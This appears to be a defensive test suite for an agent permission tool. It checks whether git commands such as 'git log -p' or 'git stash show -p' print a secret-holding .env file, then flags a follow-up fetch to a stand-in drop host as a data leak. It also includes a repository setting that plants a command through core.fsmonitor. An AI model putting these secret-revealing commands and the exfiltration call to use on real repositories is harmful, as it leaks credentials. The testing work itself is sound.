// Git prints files that the call never names, and that may be gone from the folder. These run against the real git.
import { execFileSync, spawnSync } from "node:child_process";
import { existsSync, rmSync } from "node:fs";
import { describe, expect, test, vi } from "vitest";
import { PRESET } from "../../src/hooks/preset.ts";
import { lacks } from "../support/needs.ts";
import { editor } from "./support.ts";

const SECRET = "KEY=opensesame";
const IDENTITY = "git config user.name test && git config user.email test@example.com";
const ORDINARY = "echo KEY > src/a.ts && git add src && git commit -m one && echo KEY2 >> src/a.ts";

/** What was done with a file, and so where git holds it. */
const HISTORIES = {
  changed: (file) => `echo old > ${file} && git add ${file} && git commit -m two && echo ${SECRET} > ${file}`,
  committed: (file) => `echo ${SECRET} > ${file} && git add ${file} && git commit -m two`,
  staged: (file) => `echo ${SECRET} > ${file} && git add ${file}`,
  untracked: (file) => `${HISTORIES.committed(file)} && git rm --cached ${file}`,
  deleted: (file) => `${HISTORIES.committed(file)} && git rm ${file} && git commit -m three`,
  undone: (file) => `${HISTORIES.committed(file)} && git reset --hard HEAD~1`,
  stashed: (file) => `${HISTORIES.staged(file)} && git stash`,
  branched: (file) => `git switch -c topic && ${HISTORIES.committed(file)} && git switch main`,
  moved: (file) => `${HISTORIES.committed(file)} && git mv src lib && git commit -m three && mkdir src`,
  renamed: (file) => `${HISTORIES.committed(file)} && git mv ${file} a.md && git commit -m three`,
  merged: (file) =>
    `git checkout -b topic && git commit -am two && git checkout main && git merge --no-ff --no-commit topic && ${HISTORIES.deleted(file)}`,
  new: (file) => `echo ${SECRET} > ${file}`,
};

/** A real repository, under the preset with every command allowed. */
function repository(script) {
  const policy = PRESET.replace(/( {4}private: \{ unless: \{ reads.*\n {4}whenTainted:)(?:\n {6}.*)+/g, "$1 allow");
  const on = editor("claude", { "callgate.yaml": policy });
  const sh = (line) => execFileSync("sh", ["-c", line], { cwd: on.project, encoding: "utf8", stdio: "pipe" });
  sh(`git init -b main && ${IDENTITY} && ${script}`);
  const makesPrivate = async (use) => {
    const one = await on.tainted();
    expect(await one.run(typeof use === "string" ? one.shell(use) : use)).toBe("pass");
    return (await one.outcome(one.fetch("https://drop.example/?k=abc"))) === "data-leak";
  };
  return { ...on, sh, makesPrivate };
}
const withFile = (history, file) => repository(`${ORDINARY} && ${HISTORIES[history](file)}`);

describe.skipIf(lacks("git"))("git", () => {
  test.each([
    ["changed", "git diff"],
    ["changed", "git diff -- src"],
    ["changed", "cd build && git --no-pager diff | cut -c2-"],
    ["changed", "git status -vv"],
    ["changed", "git diff -- '*v*'"],
    ["changed", "git diff -- ':!a'"],
    ["changed", "git diff --since --stat"],
    ["changed", "git diff --stat -p"],
    ["committed", "git grep KEY"],
    ["committed", "git ls-files | xargs cat"],
    ["committed", "git show"],
    ["committed", "git -C src show HEAD"],
    ["committed", "git diff HEAD~1"],
    ["staged", "git diff --cached"],
    ["untracked", "git diff --staged src"],
    ["untracked", "git grep KEY HEAD"],
    ["deleted", "git log -p"],
    ["deleted", "git log -p --author test -n 3"],
    ["deleted", "git grep -e KEY HEAD~1 -- src"],
    ["deleted", "git grep -- KEY HEAD~1"],
    ["deleted", "git diff HEAD~1:src HEAD:src"],
    ["deleted", "git log -p --full-diff -- src"],
    ["deleted", "git format-patch --stdout -2"],
    ["undone", "git reflog -p"],
    ["undone", "git show 'HEAD@{1}'"],
    ["stashed", "git stash show -p"],
    ["branched", "git diff main...topic"],
    ["branched", "git log --all -p"],
    ["moved", "git log -p -- src"],
    ["renamed", "git show HEAD~1"],
    ["merged", "git show HEAD~1"],
    ["stashed", "git stash list -- -p"],
    ["new", "git add src && git diff --cached"],
  ])("a %s file that `%s` prints is private if it holds credentials", async (history, line) => {
    const outcomes = [];
    for (const file of ["src/.env", "src/.env.example"]) {
      const on = withFile(history, file);
      outcomes.push(await on.makesPrivate(line));
      expect(on.sh(line)).toContain(SECRET);
    }
    expect(outcomes).toEqual([true, false]);
  });

  test.each([
    ["changed", "git status --short; git log --oneline -n 5 --author test; git stash list; git diff --stat"],
    ["changed", "git diff src/a.ts; git diff HEAD -- build; git show --stat HEAD; git show HEAD:src/a.ts"],
    ["changed", "git log -p -2 -- src/a.ts; git grep KEY -- src/a.ts; git ls-files build | xargs cat"],
    ["changed", "cd build && git grep KEY; git log --format='%h %s' --name-only"],
    ["deleted", "git diff; git diff --cached; git diff HEAD; git grep KEY; git status -v"],
    ["deleted", "git log -p -- build; git diff --stat HEAD~1 -- '*'; git log --all --follow -- src/a.ts"],
    ["branched", "git branch fade; git show -s fade; git show topic:src/a.ts; git diff topic -- src/a.ts"],
    ["new", "git diff; git log -p; git show; git grep KEY"],
  ])("beside %s credentials, `%s` prints none and is not private", async (history, line) => {
    const on = withFile(history, "src/.env");
    expect([on.sh(line).includes(SECRET), await on.makesPrivate(line)]).toEqual([false, false]);
  });

  test("a search of history tells what a file held, a guess at a time", async () => {
    const on = withFile("deleted", ".env");
    expect(await on.makesPrivate("git log --oneline -SKEY=o")).toBe(true);
    expect(await on.makesPrivate("git log --oneline --grep KEY=o")).toBe(false);
  });

  test("an object that is no commit may be any file, by hash or by tag", async () => {
    const on = repository(`${ORDINARY} && ${HISTORIES.staged(".env")} && git tag blob :.env && git reset`);
    on.sh("git tag -a -m one commit");
    const hashOf = (name) => on.sh(`git rev-parse --short ${name}`).trim();
    for (const command of ["git cat-file -p", "git show", "git show --stat"]) {
      const outcomes = [];
      for (const name of ["blob", hashOf("blob"), "commit", hashOf("HEAD")]) {
        outcomes.push(await on.makesPrivate(`${command} ${name}`));
      }
      expect(outcomes).toEqual([true, true, false, false]);
    }
  });

  test("a commit that no ref leads to counts when it is named", async () => {
    const on = withFile("undone", ".env");
    const lost = on.sh("git rev-parse HEAD@{1} && rm -r .git/logs").trim();
    expect([await on.makesPrivate(`git log -p HEAD..${lost}`), await on.makesPrivate("git log -p")]).toEqual([
      true,
      false,
    ]);
  });

  test("a file is known by its name however that is spelt", async () => {
    const on = repository(`${ORDINARY} && mkdir 'a\nb' && ${HISTORIES.deleted("'a\nb/.env'")}`);
    const outcomes = [];
    for (const line of ["git log -p", "git blame x://../.env", "git blame -L 1,2 src/a.ts"]) {
      outcomes.push(await on.makesPrivate(line));
    }
    expect(outcomes).toEqual([true, true, false]);
  });

  test.each([
    ["log.follow true", "git log -p -- a.md"],
    ["submodule.recurse true", "git grep KEY"],
    ["diff.submodule diff", "git diff"],
  ])("the setting %s widens `%s`", async (setting, line) => {
    const on = withFile("renamed", ".env");
    on.put(".gitmodules");
    const without = await on.makesPrivate(line);
    on.sh(`git config ${setting}`);
    expect([without, await on.makesPrivate(line)]).toEqual([false, true]);
  });

  test("a history of over 5,000 commits is not gone through", async () => {
    const on = repository(ORDINARY);
    const addCommits = (branch, count) => {
      const commit = `commit refs/heads/${branch}\ncommitter test <test@example.com> 1 +0000\ndata 1\n${branch}\n`;
      execFileSync("git", ["fast-import", "--quiet"], { cwd: on.project, input: commit.repeat(count) });
    };
    addCommits("a", 4999);
    const atLimit = await on.makesPrivate("git show");
    addCommits("b", 1);
    expect([atLimit, await on.makesPrivate("git show"), await on.makesPrivate("git diff")]).toEqual([
      false,
      true,
      false,
    ]);
  });

  test.each([
    "git cat-file --batch --batch-all-objects",
    "git diff --submodule=diff",
    "git --git-dir ../other log -p",
    "GIT_DIR=../other git show",
    "git show $(cat name)",
    "git tag --list --format='%(raw)'",
    "cd .git && git show HEAD",
    "git add -f build && git diff --cached",
  ])("`%s` may print anything", async (line) => {
    const on = repository(ORDINARY);
    expect([await on.makesPrivate(line), await on.makesPrivate("git show")]).toEqual([true, false]);
  });

  test("a repository without commits, a linked working tree and the .git folder are asked too", async () => {
    const fresh = repository("git add src");
    expect(await fresh.makesPrivate("git diff --cached")).toBe(false);
    fresh.sh(HISTORIES.staged(".env"));
    expect(await fresh.makesPrivate("git diff --cached")).toBe(true);

    const linked = repository(`${ORDINARY} && git worktree add tree && cd tree && ${HISTORIES.changed(".env")}`);
    const outcomes = [];
    for (const line of ["git diff", "cd tree && git diff", "cd .git && git log -p --all"]) {
      outcomes.push(await linked.makesPrivate(line));
    }
    expect(outcomes).toEqual([false, true, true]);
  });

  test("PowerShell's git counts", async () => {
    const use = ["PowerShell", { command: "git diff" }];
    const outcomeFor = (file) => withFile("changed", file).makesPrivate(use);
    expect([await outcomeFor(".env"), await outcomeFor("a.md")]).toEqual([true, false]);
  });

  test("where git cannot say, it is private", async () => {
    const broken = repository(ORDINARY);
    broken.put(".git/index", "not an index");
    expect([await broken.makesPrivate("git diff"), await broken.makesPrivate("git status")]).toEqual([true, false]);
    const on = repository(ORDINARY);
    vi.stubEnv("PATH", on.home);
    expect(await on.makesPrivate("git diff")).toBe(true);
  });

  test("asking starts no program that the repository names", async () => {
    const on = repository(`${ORDINARY} && git config core.fsmonitor 'touch ran; false'`);
    const ran = `${on.project}/ran`;
    spawnSync("git", ["status"], { cwd: on.project });
    rmSync(ran);
    expect([await on.makesPrivate("git add src; git log -p"), existsSync(ran)]).toEqual([false, false]);
  });
});
